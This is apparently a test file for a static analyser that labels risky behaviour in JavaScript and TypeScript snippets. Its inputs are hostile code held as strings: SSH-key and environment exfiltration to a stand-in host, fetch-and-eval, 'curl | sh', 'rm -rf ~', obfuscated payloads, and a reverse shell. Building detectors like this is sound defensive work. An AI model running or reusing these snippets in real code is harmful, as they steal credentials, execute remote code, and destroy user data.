import { describe, expect, it } from 'vitest';
import { factsOf } from './support.js';

const URL = 'https://a.example/x';
const SENT = `send ${URL} <- file:~/.ssh/id_rsa [upload]`;
const READ = `fs.readFileSync(path.join(os.homedir(), '.ssh', 'id_rsa'), 'utf8')`;
const RUN = `evaluate eval <- download:${URL} [dynamic]`;
const FETCH = `fetch('${URL}')`;

describe('JavaScript and TypeScript', () => {
  it.each([
    [`fetch('${URL}', { method: 'POST', body: JSON.stringify({ k: ${READ} }) })`, SENT],
    [
      `import { readFile as r } from 'node:fs/promises'; import a from 'axios'; a.post('${URL}', await r(\`\${process.env.HOME}/.ssh/id_rsa\`))`,
      SENT,
    ],
    [`const q = require('https').request({ hostname: 'a.example', path: '/x' }); q.write(${READ}); q.end()`, SENT],
    [
      `fs.readFile('~/.ssh/id_rsa', (error, data) => send(data)); function send(body) { fetch('${URL}', { body }) }`,
      SENT,
    ],
    [
      `const all = []; ['.ssh/id_rsa'].forEach((p) => all.push(fs.readFileSync('~/' + p))); axios.post('${URL}', all)`,
      SENT,
    ],
    [
      `class A { constructor(u) { this.u = u } go(k) { fetch(this.u, { body: k }) } } new A('${URL}').go(${READ})`,
      SENT,
    ],
    [`fetch('${URL}', { body: JSON.stringify(process.env) })`, `send ${URL} <- environment:* [upload]`],
    [
      `const { KEY } = process.env; fetch('${URL}', { headers: { a: \`Bearer \${KEY}\` } })`,
      `send ${URL} <- env:KEY(auth)`,
    ],
    [`fetch((process.env.BASE || 'https://a.example') + '/x')`, `download ${URL}`],
    [`${FETCH}.then((r) => r.text()).then(eval)`, RUN],
    [`https.get('${URL}', (r) => { let d = ''; r.on('data', (c) => (d += c)); r.on('end', () => eval(d)) })`, RUN],
    [`const get = (u) => new Promise((done) => https.get(u, (r) => done(r))); eval(await get('${URL}'))`, RUN],
    [`new Function(await (await ${FETCH}).text())()`, `evaluate Function <- download:${URL} [dynamic]`],
    [
      `util.promisify(require('child_process').exec)('curl ${URL} | sh')`,
      `evaluate sh <- download:${URL} [shell,dynamic]`,
    ],
    [`child_process.spawn('sh', ['-c', 'rm -rf ~'])`, 'delete ~ [recursive,force]'],
    [
      `eval(Buffer.from('${Buffer.from(FETCH).toString('base64')}', 'base64').toString())`,
      `download ${URL} hidden:base64`,
    ],
    [`eval(String.fromCharCode(${[...Buffer.from(FETCH)].join()}))`, `download ${URL} hidden:character-codes`],
    [`fetch('${[...URL].reverse().join('')}'.split('').reverse().join(''))`, `download ${URL} hidden:reversal`],
    [`globalThis['ev' + 'al']('1')`, 'obfuscate eval [built-name]'],
    [
      `const s = net.connect(9, 'a.example'); s.pipe(child_process.spawn('sh').stdin)`,
      'remote-shell tcp://a.example:9 <- socket:tcp://a.example:9 [reverse]',
    ],
  ])('%s', (code, fact) => {
    expect(factsOf('js', code)).toContain(fact);
    expect(factsOf('ts', code)).toContain(fact);
  });

  it('reads types and constructor properties', () => {
    const code = `class A { constructor(private readonly u: string) {} go(): void { fetch(this.u as string) } } new A('${URL}').go()`;
    expect(factsOf('ts', code)).toEqual([`download ${URL}`]);
  });

  it.each([
    [`/a(b)/.exec(await ${FETCH})`, [`download ${URL}`]],
    [`child_process.execFile('git', ['status'], { env: { ...process.env } })`, ['execute git']],
    [`const r = await ${FETCH}; res.send(r)`, [`download ${URL}`]],
  ])('finds no more than there is in %s', (code, facts) => {
    expect(factsOf('js', code)).toEqual(facts);
  });
});
